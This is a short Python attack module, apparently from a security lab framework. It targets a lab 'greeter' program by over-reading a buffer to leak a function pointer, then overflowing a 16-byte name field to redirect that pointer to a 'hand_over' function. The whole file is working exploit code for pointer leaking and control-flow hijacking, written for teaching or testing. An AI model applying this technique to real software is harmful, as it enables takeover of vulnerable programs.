"""An attack: leaks the greeter's function pointer, and overflows the name into it."""

from lab_extras.greeter import command
from rewritelab.extend import Attack, Attacker, Goal, find_victim

NAME_SIZE = 16


def run(attacker: Attacker) -> None:
    addresses = {symbol.name: symbol.address for symbol in attacker.copy.symbols}
    target = attacker.connect()

    with attacker.attempting("leak the pointer"):
        command(target, b"card %d\n" % (NAME_SIZE + 8))
        pointer = int.from_bytes(target.recv(NAME_SIZE + 8)[NAME_SIZE:], "little")
    attacker.did("leak the pointer", f"say_hello is at {pointer:#x}")

    goal = pointer - addresses["say_hello"] + addresses["hand_over"]
    name = b"A" * NAME_SIZE + goal.to_bytes(8, "little")
    command(target, b"name %d\n%b" % (len(name), name))
    attacker.did("overflow the name", f"the pointer becomes {goal:#x}, which is hand_over")

    attacker.did("call", "`greet` calls through the pointer")
    command(target, b"greet\n")
    command(target, b"quit\n")


ATTACK = Attack(
    "name-overflow",
    "code reuse",
    "overflows a name into the function pointer after it",
    find_victim("greeter"),
    Goal.HAND_OVER,
    run,
    trials=1,
)
